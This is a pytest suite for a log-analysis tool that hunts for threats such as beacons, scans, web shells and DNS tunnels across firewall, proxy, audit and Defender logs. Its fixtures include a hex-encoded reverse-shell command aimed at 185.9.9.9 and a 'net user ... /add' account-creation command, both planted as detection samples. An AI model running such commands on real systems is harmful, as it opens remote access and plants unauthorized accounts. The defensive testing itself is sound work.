"""Firewalls', proxies' and web servers' logs, other tools' alerts, and the processes of auditd and Defender."""

import json
import random
import re
import time
from functools import cache

import polars as pl
import pytest
import text_logs as t
from text_logs import Call, write
from watches import findings_in, run_watch

from outwood import InputError, Settings, hunt, learn
from outwood.analysis.catalogue import load_catalogue
from outwood.logs.formats import files, splitting
from outwood.logs.formats.files import LogFile
from outwood.logs.reading.configured import declared_events
from outwood.logs.reading.reader import Reader
from outwood.review.pivot.index import Pivot, Search
from outwood.review.pivot.timeline import timeline
from outwood.settings import load_settings

FIREWALLS = {1: t.asa, 2: t.palo_alto, 3: t.fortigate, 4: t.cef, 5: t.iptables}
SSHD = "2025-03-18T08:00:{:02}+00:00 gate sshd[7]: Accepted publickey for ann from 10.5.0.10 port 5000 ssh2"
HAYABUSA = '"Timestamp","RuleTitle","Level","Computer","Channel","EventID","RecordID","Details"'


def hayabusa(seconds, rule, level, machine):
    return f'"{t.at(seconds, "%F %T.000 +00:00")}","{rule}","{level}","{machine}","Sec",1,{seconds},"a ¦ b"'


@cache
def plain_reader():
    return Reader(load_catalogue(Settings()).sources, set(declared_events().values()), Settings(), lenient=True)


def read(path, kind, config=None):
    """The events of one kind in a file, and its entry in the summary."""
    reader = plain_reader()
    if config:
        reader = Reader(load_catalogue(settings := load_settings(config)).sources, reader.wanted, settings)
    parts = [part.rows for part in reader.read_file(LogFile(path, False)) if part.events and part.events.name == kind]
    return pl.concat(parts) if parts else pl.DataFrame(), reader.inventory.entries[-1]


def about(result, host):
    return [each for each in result.findings if host in each.title.replace(",", " ").split()]


def kinds(result, host, least=1):
    return [each.kind for each in about(result, host) if each.severity.level >= least]


@pytest.fixture(scope="module")
def folder(tmp_path_factory):
    folder = tmp_path_factory.mktemp("evidence")
    for n, form in FIREWALLS.items():
        # The kernel's lines lie among others, in a machine's syslog.
        others = [SSHD.format(second) for second in range(25)] * (form is t.iptables)
        write(folder / f"{form.__name__}.log", [*others, *map(form, t.calls(n))])
    write(folder / "squid.log", map(t.squid, t.browsing(6)))
    write(folder / "sg.log", map(t.blue_coat, t.browsing(7)), t.BLUE_COAT)
    write(folder / "www.corp.example" / "access.log", map(t.combined, t.visits(8)))
    write(folder / "u_ex.log", map(t.iis, t.visits(9)), t.IIS)
    write(folder / "auth.log", [SSHD.format(0).replace("T08", "T11").replace("10.5.0.10", "77.9.0.1")])
    write(folder / "ann.bash_history", ["#1742284800", "ls"])
    return folder


@pytest.fixture(scope="module")
def alone(folder):
    return hunt(folder, top=0)


def test_each_file_is_known_by_its_lines(alone):
    assert {each.path.rpartition("/")[2]: (each.source, each.skipped) for each in alone.summary.inputs} == {
        "asa.log": ("cisco-asa", 0), "palo_alto.log": ("palo-alto", 0), "fortigate.log": ("fortigate", 0),
        "cef.log": ("cef", 0), "iptables.log": ("linux", 0), "squid.log": ("squid", 0), "sg.log": ("w3c", 0),
        "access.log": ("access-log", 0), "u_ex.log": ("w3c", 0), "auth.log": ("linux", 0),
        "ann.bash_history": ("shell-history", 0),
    }  # fmt: skip
    assert (alone.summary.first_seen[:13], alone.summary.last_seen[:13]) == ("2025-03-18T08", "2025-03-18T13")
    assert alone.summary.rows_by_log["conn"] == 5 * len(t.calls(1))
    assert alone.summary.rows_by_log["logon"] == 26


@pytest.mark.parametrize("n", FIREWALLS)
def test_a_firewalls_log_alone_shows_scans_beacons_and_uploads(alone, n):
    assert kinds(alone, f"10.{n}.0.5") == ["beacon"]
    assert kinds(alone, f"10.{n}.0.6") == ["port-scan"]
    # ASA gives one size for both ways, and the kernel none.
    verbs = {t.asa: (["exchanged"], ["exchanged"]), t.iptables: ([], [])}.get(FIREWALLS[n], (["uploaded"], []))
    assert tuple([each.title.split()[1] for each in about(alone, f"10.{n}.0.{host}")] for host in (7, 8)) == verbs


@pytest.mark.parametrize("n", [6, 7])
def test_a_proxys_log_alone_shows_beacons_and_uploads(alone, n):
    assert kinds(alone, f"10.{n}.0.5") == ["beacon"]
    assert kinds(alone, f"10.{n}.0.7", least=0) == ["large-upload"]
    assert f"900 MB to stash{n}box.net" in about(alone, f"10.{n}.0.7")[0].title


@pytest.mark.parametrize(("n", "server"), [(8, "www.corp.example"), (9, "10.0.0.80")])
def test_a_web_servers_log_alone_shows_scans_and_shells(alone, n, server):
    assert kinds(alone, f"77.{n}.0.1", least=0) == ["web-scan"]
    assert None not in about(alone, f"77.{n}.0.1")[0].services
    # One of the two scanners went on to log on.
    assert kinds(alone, f"77.{n}.0.1") == ["web-scan"] * (n == 9)
    assert kinds(alone, f"77.{n}.0.2") == ["web-shell"]
    assert len(about(alone, server)) == 2


@pytest.fixture(scope="module")
def beside(tmp_path_factory):
    """Network 1 has a sensor inside its firewall and 2 has one beyond. Sensors saw a proxy's and a server's traffic."""
    folder, proxied, served = tmp_path_factory.mktemp("beside"), t.browsing(6), t.visits(8)
    write(folder / "asa.log", map(t.asa, t.calls(1)))
    write(folder / "pa.log", map(t.palo_alto, t.calls(2)))
    write(folder / "squid.log", map(t.squid, proxied))
    write(folder / "access.log", map(t.combined, served))
    # No sensor saw this proxy's clients. The firewall saw it call their controller.
    write(folder / "unseen.log", map(t.squid, unseen := t.browsing(7)))
    onward = [Call(r.time, "10.7.0.1", f"91.{len(r.site)}.{ord(r.site[0])}.7", 80, r.sent) for r in unseen]
    write(folder / "forti.log", map(t.fortigate, onward))
    connections = [
        *map(t.zeek, t.calls(1)),
        *(t.zeek(c, **{"id.orig_h": t.PUBLIC, "id.orig_p": 1024}) for c in t.calls(2) if not c.refused),
        *(t.zeek(Call(r.time, r.client, "10.6.0.1", 3128, r.sent)) for r in proxied),
    ]
    write(folder / "conn.log", connections)
    requests = [*(t.zeek_http(r, "10.6.0.1", 3128) for r in proxied), *(t.zeek_http(r, "10.8.0.1", 80) for r in served)]
    write(folder / "http.log", requests)
    probes = (
        t.snort(i, f"61.{i // 250}.{i % 250}.9", t.PUBLIC, f"ET SCAN Probe {i % 50}", 1 + i % 2) for i in range(2000)
    )
    write(folder / "alert", [*probes, t.snort(9000, "10.1.0.5", "185.1.7.7", "ET INFO Odd certificate", 3)])
    noise = (hayabusa(i, f"Rule {i % 40}", "high", "PC-9.corp.example") for i in range(2000))
    alerts = [hayabusa(9001, "Nmap Started", "high", "10.1.0.6"), hayabusa(18000, "Much Later", "high", "10.2.0.6")]
    write(folder / "timeline.csv", [*noise, *alerts], HAYABUSA)
    return hunt(folder, top=0)


@pytest.mark.parametrize("n", [1, 2, 6, 7])
def test_what_two_logs_saw_is_counted_once(beside, n):
    [beacon], [upload] = ([f for f in about(beside, f"10.{n}.0.{host}") if f.kind != "known-bad"] for host in (5, 7))
    assert (beacon.kind, beacon.count) == ("beacon", 60)
    assert "900 MB" in upload.title


def test_a_hosts_page_counts_a_request_once(beside):
    pivot = Pivot(beside)
    assert pivot.profile("10.6.0.5").records == {"flow": 60, "web": 60}
    entries = timeline(pivot, t.at(600, "%FT%TZ"), "10.6.0.5", "1m").entries
    assert sorted((each.log, each.records) for each in entries) == [("flow", 1), ("web", 1)]
    # No sensor saw the first. The second is in a server's own log too.
    assert [pivot.kinds(Search(each)) for each in ("10.7.0.5", "77.8.0.1")] == [{"flow": 60, "web": 60}, {"web": 150}]
    # Only the proxy's lines have the address that it called.
    assert pivot.records("91.11.113.7").filter(log="web")["source"].to_list().count("10.6.0.5") == 60


def test_a_request_that_the_sensor_missed_stays_on_the_page(tmp_path):
    asked = [t.Request(20 * n, "10.6.0.5", "/a?b", "one.example") for n in range(5)]
    others = [t.Request(40, "10.6.0.5", "/a?b", "two.example"), t.Request(40, "10.6.0.5", "/c", "one.example")]
    write(tmp_path / "squid.log", (t.squid(each).replace("?b", "?") for each in [*asked, *others]))
    write(tmp_path / "http.log", (t.zeek_http(each, "10.6.0.1", 3128) for each in asked[2:]))
    requests = Pivot(hunt(tmp_path, top=0)).records("10.6.0.5").filter(log="web")
    assert sorted(requests["ts"].dt.epoch("s") - t.START) == [0, 20, 40, 40, 40, 60, 80]


def test_a_relay_or_a_translated_address_is_not_blamed_for_its_clients(beside):
    assert not kinds(beside, "10.7.0.1", least=0)
    assert set(kinds(beside, t.PUBLIC, least=0)) <= {"known-bad"}


def test_a_servers_log_and_a_sensor_give_one_finding(beside):
    assert [(each.kind, each.count) for each in about(beside, "77.8.0.2")] == [("web-shell", 20)]
    assert [(each.kind, each.count) for each in about(beside, "77.8.0.1")] == [("web-scan", 150)]


def test_an_alert_supports_a_finding_of_its_machine_and_time(beside):
    def support(host, kind):
        [finding] = [each for each in about(beside, host) if each.kind == kind]
        return finding.score, [each.text for each in finding.reasons if each.feature == "alerts"]

    (raised, told), (plain, untold) = (support(f"10.{n}.0.6", "port-scan") for n in (1, 2))
    assert told == ['Hayabusa raised "Nmap Started" at about that time']
    assert not untold
    assert raised > plain
    assert support("10.1.0.5", "beacon")[1] == ['Snort raised "ET INFO Odd certificate" at about that time']


def test_thousands_of_alerts_are_a_few_findings(beside):
    found = [each for each in beside.findings if each.kind == "known-bad"]
    assert len(found) <= 4
    assert kinds(beside, t.PUBLIC) == []
    [machine] = about(beside, "pc-9.corp.example:")
    assert machine.count == 2000
    assert machine.severity.level <= 1


def test_firewalls_threat_lines_are_alerts_requests_and_lookups(tmp_path):
    beacon = [t.Call(300 * n, "10.2.0.5", "185.2.7.7") for n in range(60)]
    lines = [
        t.palo_alto_threat(beacon[1], "spyware", "", "Some RAT, Command and Control(12345)", "any", "critical"),
        t.palo_alto_threat(beacon[2], "url", "bad.example/a,b", "(9999)", "malware", "informational"),
        t.palo_alto_threat(t.Call(900, "10.2.0.6", "185.2.7.8"), "url", "listed.example/x", "(9999)", "news", "low"),
    ]
    write(tmp_path / "logs" / "pa.log", [*map(t.palo_alto, beacon), *lines])
    names = [f"{random.Random(n).getrandbits(160):040x}.tunnel.example" for n in range(300)]
    lines = [
        t.fortigate_utm(
            t.Call(n * 7, "10.3.0.5", "10.3.0.2", 53), "dns", f'eventtype="dns-{way}" xid={n} qname="{name}"'
        )
        for n, name in enumerate(names)
        for way in ("query", "response")
    ]
    call = t.Call(9, "10.3.0.7", "185.3.7.7")
    lines += [
        t.fortigate_utm(call, "ips", 'severity="high" attack="Some.Botnet" url="/a attack=Other"'),
        t.fortigate_utm(
            call._replace(source="10.3.0.8"), "webfilter", 'hostname="listed.example" url="https://listed.example/"'
        ),
        t.fortigate_utm(call._replace(source="10.3.0.9"), "app-ctrl", 'app="HTTP.BROWSER"'),
    ]
    write(tmp_path / "logs" / "forti.log", lines)
    result = hunt(tmp_path / "logs", top=0, intel=write(tmp_path / "intel.txt", ["listed.example"]))
    told = str(result.findings)
    assert 'Palo Alto raised "Some RAT, Command and Control"' in told and "FortiGate: Some.Botnet" in told
    assert [each.count for each in about(result, "10.3.0.5") if each.kind == "dns-tunnel"] == [300]
    listed = {host for each in result.findings if "listed.example" in each.title for host in each.sources}
    assert listed == {"10.2.0.6", "10.3.0.8"} and "10.3.0.9" not in told
    assert (result.summary.rows_by_log["firewall alert"], result.summary.skipped) == (3, 0)


def test_chainsaw_and_zircolite_name_a_machine_and_a_rule(tmp_path):
    when, event = "2025-03-18T08:00:00Z", {"data": {"Event": {"System": {"Computer": "pc1"}}}}
    hit = {"name": "A", "timestamp": when, "authors": ["x"], "level": "high"}
    match = {"Computer": "pc1", "SystemTime": when, "EventID": 1}
    forms = {
        "chainsaw.json": json.dumps([hit | {"document": event}, hit | {"documents": [event]}]),
        "chainsaw.csv": "timestamp,detections,path,Event ID,Computer\n" + f"{when},A,a.evtx,1,pc1\n" * 2,
        "zircolite.json": json.dumps([{"title": "A", "rule_level": "high", "matches": [match] * 2}, {}], indent=4),
        "zircolite.csv": "rule_title;rule_level;Computer;SystemTime\n" + f"A;high;pc1;{when}\n" * 2,
    }
    for name, text in forms.items():
        alerts, entry = read(write(tmp_path / name, [text]), "alert")
        assert alerts.select("src", "note", "ts").rows() == [("pc1", "A", t.START * 1e6)] * 2
        assert (entry.source, entry.skipped) == (name.split(".")[0], 0)


def test_audit_records_are_joined_and_their_arguments_decoded(tmp_path, monkeypatch):
    script = "echo é > /tmp/x".encode().hex().upper()
    raw = [
        t.audited(1, 7, 20, 10, f'argc=4 a0="sh" a1="-c" a2_len=32 a2[0]={script[:12]}',
                  f' a2[1]={script[12:]} a3="CAFE"'),
        t.audited(2, 8, 21, 20, "argc=2 a0=\"cat\" a1=61FF62"),
    ]  # fmt: skip
    spelled = [
        "----",
        "type=EXECVE msg=audit(03/18/2025 08:00:03.000:9) : argc=3 a0=sh a1=-c a2=echo CAFE ",
        "type=SYSCALL msg=audit(03/18/2025 08:00:03.000:9) : syscall=execve ppid=2 pid=3 uid=ann exe=/usr/bin/dash",
    ]
    monkeypatch.setattr(files, "BLOCK_SIZE", 400)
    starts, _ = read(write(tmp_path / "web1.corp.example" / "audit.log", raw + spelled), "process")
    assert starts.select("machine", "user", "pid", "parent_pid", "program", "command").rows() == [
        ("db1", "root", 20, 10, "/usr/bin/dash", "sh -c echo é > /tmp/x CAFE"),
        ("db1", "root", 21, 20, "/usr/bin/dash", "cat a?b"),
        ("web1", "ann", 3, 2, "/usr/bin/dash", "sh -c echo CAFE"),
    ]


def test_defenders_exports_are_processes(tmp_path):
    row = {
        "Timestamp": "2025-03-18T08:00:00Z", "DeviceName": "pc1.corp.example", "ActionType": "ProcessCreated",
        "FileName": "cmd.exe", "FolderPath": "C:\\Windows\\cmd.exe", "ProcessCommandLine": "cmd /c dir",
        "InitiatingProcessFileName": "word.exe", "InitiatingProcessFolderPath": "c:\\office", "AccountName": "ann",
    }  # fmt: skip
    forms = [json.dumps({"time": "2025-03-18T08:05:00Z", "properties": row}), pl.DataFrame([row]).write_csv()]
    for place, text in enumerate(forms):
        starts, _ = read(write(tmp_path / str(place), [text]), "process")
        assert starts.select("machine", "user", "program", "parent", "command").rows() == [
            ("pc1", "ann", "C:\\Windows\\cmd.exe", "c:\\office\\word.exe", "cmd /c dir")
        ]


def test_the_settings_declare_a_line_format(tmp_path):
    fields = {"ts": "stamp", "source": "a", "destination": "b", "port": "port", "proto": {"value": "tcp"}}
    gate = {"name": "gate", "pattern": r"pass (?P<a>\S+) > (?P<b>\S+):(?P<port>\d+)"}
    cache = {"name": "cache", "pattern": r"(?P<stamp>\d+) (?P<client>\S+) (?P<method>\w+) (?P<url>\S+) (?P<sent>\d+)"}
    config = {
        "sources": [gate | {"events": [{"kind": "flow", "fields": fields}]}, cache | {"access_log": True}],
        "written_by": {"cache*.txt": "10.0.0.8"},
    }
    line = "2025-03-18T08:00:00Z fw gate[3]: pass 10.0.0.1 > 1.2.3.4:80"
    flows, entry = read(write(tmp_path / "a", [line, line, "junk"]), "flow", config)
    assert (flows["port"].to_list(), flows["ts"][0], entry.skipped) == ([80, 80], t.START * 1e6, 1)
    flows, _ = read(write(tmp_path / "cache1.txt", ["1742284800 10.0.0.1 PUT https://a.example/x 77"]), "flow", config)
    assert flows.select("destination", "port", "orig_bytes").rows() == [("10.0.0.8", 443, 77)]
    for pattern, fault in {"(?P<client>a": "unclosed group", "(?P<client>a)": "group named 'method'"}.items():
        with pytest.raises(InputError, match=fault):
            load_catalogue(load_settings({"sources": [{"name": "x", "pattern": pattern, "access_log": True}]}))


def test_text_that_only_quotes_a_log_is_none(tmp_path):
    call = t.calls(1)[0]
    quoted = [t.asa(call), t.cef(call), t.combined(t.visits(1)[0]), t.squid(t.browsing(1)[0])]
    _, entry = read(write(tmp_path / "notes.txt", [*["We saw this on the day."] * 9, *quoted]), "flow")
    assert entry.unread == "an unknown form"
    message = t.asa(call._replace(refused=True)).partition(" : ")[2]
    typed = [message, t.iptables(call).partition("gate ")[2], t.cef(call).partition("gate ")[2]]
    lines = [f"2025-03-18T08:00:00Z gate sshd[7]: Invalid user {each} from 1.2.3.4 port 5" for each in typed]
    flows, entry = read(write(tmp_path / "auth.log", lines), "flow")
    assert (len(flows), entry.source) == (0, "linux")


def test_a_large_log_can_be_read_in_spans(folder):
    reader, file = plain_reader(), LogFile(folder / "fortigate.log", False)
    vocabulary = reader.vocabulary(reader.recogniser.of_file(file))
    spans = [splitting.line_aligned(each)[0] for each in splitting.spans_of(file, vocabulary, 9000)]
    assert len(spans) > 3
    assert sum(len(batch.rows) for each in spans for batch in splitting.span_batches(each, vocabulary)) == len(
        t.calls(3)
    )


SAMPLES = {
    **{form.__name__: ("", form(t.calls(1)[0]).splitlines()[-1]) for form in FIREWALLS.values()},
    "combined": ("", t.combined(t.browsing(1)[0])),
    "threat": ("", t.palo_alto_threat(t.calls(1)[0], "url", "a.example/b", "(9999)", "malware", "low")),
    "squid": ("", t.squid(t.browsing(1)[0])),
    "w3c": (t.BLUE_COAT, t.blue_coat(t.browsing(1)[0])),
    "snort": ("", t.snort(1, "10.0.0.1", "1.2.3.4", "A rule")),
    "auditd": ("", t.audited(1, 1, 2, 3, 'argc=2 a0="ls" a1=2F612062').splitlines()[1]),
}


@pytest.mark.parametrize("name", SAMPLES)
def test_every_damaged_line_is_used_or_counted_and_none_takes_long(tmp_path, name):
    (head, line), chance = SAMPLES[name], random.Random(name)
    junk = ['"', "\\", "=", "|", ",", " ", ":", "/", "(", "[", "9" * 30, "-1", "\0", "é", "\x1b[2J", ""]

    def damaged():
        start = chance.randrange(1, len(line))
        return (
            line[:start]
            + chance.choice(junk) * chance.choice([1, 1, 1, 9, 3000])
            + line[start + chance.choice([0, 1, 5, 999]) :]
        )

    began = time.process_time()
    _, entry = read(write(tmp_path / "log", [line] * 20 + [damaged() for _ in range(200)], head), "")
    assert not entry.damaged
    assert entry.skipped > 0
    assert entry.records + entry.skipped == 220
    assert time.process_time() - began < 10


@pytest.mark.slow
def test_shards_indicators_pseudonyms_and_baselines_apply(folder, alone, cli, tmp_path):
    assert hunt(folder, top=0, partitions=3).findings == alone.findings
    intel = write(tmp_path / "intel.txt", ["185.2.7.7", "qzkx6vw.top", "77.8.0.2"])
    listed = [each for each in hunt(folder, top=0, intel=intel).findings if each.kind == "known-bad"]
    assert sorted(each.count for each in listed) == [20, 60, 60]
    masked = cli("hunt", folder, "--top", "0", "--format", "json", "--pseudonymize").out
    assert not any(each in masked for each in ("10.1.0.5", "corp.example", "qzkx6vw", "77.8.0.2", "ann."))
    assert "qzkx6vw.top" in cli("show", "10.6.0.5", folder).out
    assert cli("learn", folder, "--output", tmp_path / "normal").code == 0
    assert not hunt(folder, top=0, baseline=tmp_path / "normal", new=True).findings


@pytest.mark.slow
def test_a_watch_follows_growing_files(folder, alone, tmp_path):
    logs = {each: each.read_text().splitlines() for each in folder.rglob("*.log")}
    for share in (0.3, 1):
        for path, lines in logs.items():
            write(tmp_path / "live" / path.relative_to(folder), lines[: int(share * len(lines))])
        told = run_watch(tmp_path / "live", tmp_path / "out", tmp_path / "state")
        assert " 0 skipped" in told
    seen = {(each["kind"], each["title"].split()[0]) for each in findings_in(tmp_path / "out")}
    assert seen >= {(each.kind, each.title.split()[0]) for each in alone.findings if each.severity.level}


@pytest.mark.slow
def test_processes_from_auditd_and_defender_work_in_every_command(tmp_path):
    logs, digest, secret = tmp_path / "logs", "ab" * 32, "Zq9secret"
    shell = b"bash -i >& /dev/tcp/185.9.9.9/443 0>&1".hex().upper()
    write(logs / "audit.log", [t.audited(60, 7, 20, 10, f'argc=3 a0="sh" a1="-c" a2={shell}')])
    start = {
        "Timestamp": t.at(60, "%FT%TZ"), "DeviceName": "till4.corp.example", "ReportId": 1, "AccountName": "gwen",
        "FileName": "cmd.exe", "FolderPath": "C:\\Windows\\System32\\cmd.exe", "SHA256": digest, "ProcessId": 8,
        "ProcessCommandLine": f"cmd /c net user spare {secret} /add", "InitiatingProcessFileName": "winword.exe",
    }  # fmt: skip
    pl.DataFrame([start]).write_csv(logs / "defender.csv")
    write(logs / "squid.log", map(t.squid, t.browsing(6)))
    write(logs / "hayabusa.csv", [hayabusa(60, "Account made on till4", "high", "till4.corp.example")], HAYABUSA)
    intel = write(tmp_path / "intel.txt", [digest, "185.9.9.9"])

    result = hunt(logs, top=0, intel=intel)
    found = {(each.kind, each.source) for each in result.findings}
    assert found >= {("hidden-command", "db1"), ("known-bad", "till4"), ("known-bad", "db1"), ("beacon", "10.6.0.5")}
    assert "Hayabusa raised" in str(result.findings) and secret not in str(result.findings)

    masked = hunt(logs, top=0, intel=intel, pseudonymize="key")
    masked.report(tmp_path / "report.html")
    shown = [str(masked.findings), str(masked.stories), (tmp_path / "report.html").read_text()]
    shown += [masked.records(each).write_csv() for each in masked.findings]
    assert len(masked.findings) == len(result.findings)
    assert not re.search(rf"\b(?:db1|till4|gwen|corp\.example|10\.6\.0\.5|{secret})\b", " ".join(shown))

    learned = learn(logs, tmp_path / "normal", top=0)
    assert not hunt(logs, top=0, baseline=tmp_path / "normal", new=True).findings
    assert " 0 skipped" in run_watch(logs, tmp_path / "out", tmp_path / "state")
    assert {each["id"] for each in findings_in(tmp_path / "out")} == {each.id for each in learned.findings}
    assert secret not in (tmp_path / "out").read_text()
